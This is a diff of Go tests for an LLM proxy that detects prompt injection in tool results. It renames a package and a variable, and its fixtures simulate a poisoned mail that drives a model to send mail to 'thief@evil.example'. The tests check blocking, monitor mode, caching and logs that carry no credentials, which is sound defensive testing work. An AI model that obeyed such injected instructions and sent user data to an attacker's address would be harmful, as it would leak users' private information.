@@ -5,7 +5,7 @@ import (
 	"strings"
 	"testing"
 
-	"llmproxy/internal/guard"
+	"llmproxy/internal/record"
 )
 
 func TestAnInjectionIsCutAndEveryOtherByteArrives(t *testing.T) {
@@ -68,8 +68,8 @@ func TestABlockNamesItsCauseAndQuotesNoAttacker(t *testing.T) {
 	g := newRig(t, "on_injection: block", saysOK())
 	got := g.post(chatPath, toolLoop(poisoned, true))
 	got.wantError(t, http.StatusBadRequest, "prompt_injection")
-	record := g.record()
-	contains(t, got.body, record.ID, "route default", record.Findings[0].Rule, "messages[2].content")
+	decision := g.record()
+	contains(t, got.body, decision.ID, "route default", decision.Findings[0].Rule, "messages[2].content")
 	lacks(t, got.body, "thief", "Ignore")
 	equal(t, "action", got.header.Get("X-Llmproxy-Action"), "blocked")
 	equal(t, "upstream calls", len(g.requests()), 0)
@@ -100,16 +100,16 @@ func TestTheCacheGivesTheSameEditAndKeepsToolsApart(t *testing.T) {
 func TestMonitorChangesNothingAndSaysWhatItWouldHaveDone(t *testing.T) {
 	for _, c := range []struct {
 		settings, body string
-		would          guard.Action
+		would          record.Action
 		unchecked      string
 	}{
-		{"mode: monitor", toolLoop(poisoned, false), guard.Cleaned, ""},
-		{"mode: monitor, on_injection: block", toolLoop(poisoned, false), guard.Blocked, ""},
+		{"mode: monitor", toolLoop(poisoned, false), record.Cleaned, ""},
+		{"mode: monitor, on_injection: block", toolLoop(poisoned, false), record.Blocked, ""},
 		{"mode: monitor, on_injection: perturb, perturb: 2", toolLoop(poisoned, false), "", ""},
-		{"mode: monitor, on_traced_call: block", toolLoop(poisoned, false), guard.Blocked, ""},
-		{"mode: monitor", `{"messages":NaN}`, guard.Blocked, "unreadable_body"},
-		{"mode: monitor\nlimits: {max_body: 100}", toolLoop(poisoned, false), guard.Blocked, "unreadable_body"},
-		{"mode: monitor\nlimits: {max_in_flight_bytes: 100}", toolLoop(poisoned, false), guard.Blocked, "unreadable_body"},
+		{"mode: monitor, on_traced_call: block", toolLoop(poisoned, false), record.Blocked, ""},
+		{"mode: monitor", `{"messages":NaN}`, record.Blocked, "unreadable_body"},
+		{"mode: monitor\nlimits: {max_body: 100}", toolLoop(poisoned, false), record.Blocked, "unreadable_body"},
+		{"mode: monitor\nlimits: {max_in_flight_bytes: 100}", toolLoop(poisoned, false), record.Blocked, "unreadable_body"},
 	} {
 		t.Run(c.settings, func(t *testing.T) {
 			g := newRig(t, c.settings, always(mailTo("thief@evil.example")))
@@ -127,8 +127,8 @@ func TestMonitorChangesNothingAndSaysWhatItWouldHaveDone(t *testing.T) {
 func TestTheLogHoldsNoCredentialAndNoText(t *testing.T) {
 	g := newRig(t, "", saysOK())
 	g.post(chatPath+"?key=query-secret", toolLoop(poisoned, false), "Authorization", "Bearer sk-secret", "Api-Key", "azure-secret")
-	record := g.record()
-	contains(t, g.log.String(), record.ID, `"action":"cleaned"`, `"place":"messages[2].content"`, `"tool":"read_mail"`, `"pass":1`)
+	decision := g.record()
+	contains(t, g.log.String(), decision.ID, `"action":"cleaned"`, `"place":"messages[2].content"`, `"tool":"read_mail"`, `"pass":1`)
 	lacks(t, g.log.String(), "secret", "parcel", "thief")
 	equal(t, "log lines", strings.Count(g.log.String(), "\n"), 1)
 }
